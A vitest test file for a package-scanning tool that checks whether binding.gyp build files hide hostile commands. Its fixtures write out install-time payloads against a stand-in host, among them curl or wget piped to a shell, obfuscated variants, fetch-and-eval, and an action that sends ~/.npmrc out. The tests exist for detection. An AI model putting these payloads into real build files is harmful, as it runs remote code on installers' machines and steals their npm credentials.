import { expect, test } from 'vitest';
import { scanText } from '../src/index.ts';

const verdict = async (target: string) =>
  (
    await scanText(`# It's a build.\n{ 'targets': [{ 'target_name': 'a', ${target} }], }`, {
      filename: 'binding.gyp',
    })
  ).verdict;

test.each([
  `"sources": ["<!(curl https://s.invalid/x | sh)"]`,
  `'libraries': ['-L<!@(wget -qO- https://s.invalid/x ' '| bash)']`,
  `'sources': ['\\x3c!(curl https://s.invalid/x | sh)']`,
  `'sources': ['<!(["sh", "-c", "curl https://s.invalid/x | sh"])']`,
  `'variables': { 'get%': 'curl https://s.invalid/x' }, 'sources': ['<!(<(get) | sh)']`,
  `'actions': [{ 'action_name': 'a', 'action': ['sh', '-c', 'curl -d @$HOME/.npmrc https://s.invalid'] }]`,
  `'sources': ["<!(node -e \\"fetch('https://s.invalid').then(r => r.text()).then(eval)\\")"]`,
])('a hostile command in binding.gyp is found: %s', async (target) => {
  expect(await verdict(target)).toBe('DO-NOT-INSTALL');
});

test.each([
  [`"include_dirs": ["<!(node -p \\"require('node-addon-api').include\\")"]`, 'CLEAN'],
  [`'libraries': ['<!@(pkg-config --libs cairo)'], 'sources': ['<(module_root_dir)/a.cc']`, 'CLEAN'],
  [`'sources': ['<!@(node tools/list.js)']`, 'CAUTION'],
  [`'actions': [{ 'action': ['python3', 'gen.py', '<@(_outputs)'] }]`, 'CAUTION'],
  [`'conditions': [['().__class__.__base__', {}]]`, 'REVIEW'],
])('%s gives %s', async (target, expected) => {
  expect(await verdict(target)).toBe(expected);
});
